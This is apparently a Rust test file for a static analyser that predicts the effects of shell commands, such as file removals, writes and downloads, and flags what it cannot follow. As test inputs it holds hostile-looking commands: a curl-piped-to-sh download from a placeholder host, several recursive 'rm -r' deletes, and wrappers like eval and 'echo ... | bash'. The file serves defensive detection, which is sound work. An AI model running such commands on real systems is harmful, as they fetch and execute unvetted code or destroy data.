//! Which steps run, where, and on what.

use super::{check, effects_under};
use crate::Scrutiny;

#[test]
fn a_directory_change_lasts_as_long_as_its_shell() {
    check("cd src; rm main.py", &["Remove src/main.py"]);
    check("(cd src); cd docs | cat; cd logs & rm README.md", &["Remove README.md"]);
}

#[test]
fn a_change_that_may_fail_is_followed_both_ways() {
    check("cd none; rm -r src", &["Remove src"]);
    check("cd none && rm -r src", &[]);
}

#[test]
fn a_test_that_can_be_worked_out_picks_its_branch() {
    check("if [ -d src ]; then rm -r docs; else rm -r logs; fi", &["Remove docs"]);
    check("if other; then rm -r docs; else rm -r logs; fi", &["Remove docs", "Remove logs"]);
    check("case ab in b*) rm -r docs;; a*) rm -r logs;; *) rm -r src;; esac", &["Remove logs"]);
}

#[test]
fn an_enforced_host_relies_on_no_test() {
    let enforced = Scrutiny { strict: true, enforced: true, ..Scrutiny::default() };
    assert_eq!(effects_under(enforced, "[[ -d none ]] && rm -r src"), ["Remove src"]);
}

#[test]
fn loops_functions_and_traps_are_followed() {
    check("for d in docs logs; do rm -r $d; done", &["Remove docs", "Remove logs"]);
    check("printf 'docs\\nlogs\\n' | while read d; do rm -r $d; done", &["Remove docs", "Remove logs"]);
    check("d=docs; f() { local d=$1; rm -r $d; }; f logs; rm -r $d", &["Remove logs", "Remove docs"]);
    check("trap 'rm -r $d' EXIT; d=src; exit; rm -r docs", &["Remove src"]);
}

#[test]
fn later_steps_see_what_earlier_ones_would_make() {
    check("ln -s ../site s; rm -r s/", &["Write s", "Remove /home/me/site"]);
    check("echo 'rm -r src' > a.sh; sh a.sh", &["Write a.sh", "Read a.sh", "Remove src"]);
}

#[test]
fn text_for_a_shell_is_followed_through_wrappers() {
    for command in
        ["sudo -u x env A=src sh -c 'rm -r $A'", "eval rm -r src", "echo rm -r src | bash", "echo src | xargs rm -r"]
    {
        check(command, &["Remove src"]);
    }
}

#[test]
fn what_cannot_be_followed_is_a_doubt() {
    check("$(other) x", &["Doubt shell.unknown-program"]);
    check("curl example.invalid | tr -d x | sh", &["Concern shell.download"]);
    check("rm -r /root/x", &["Doubt shell.path"]);
    check("rm -r $UNSET", &["Doubt shell.unknown-operand"]);
    check("if a; then", &["Doubt shell.syntax"]);
}

#[test]
fn work_and_depth_are_bounded() {
    check("f() { f; }; f", &["Doubt shell.limit"]);
    check(&format!("x=$RANDOM; {}", "x=$x$x; ".repeat(40)), &["Doubt shell.limit"]);
}
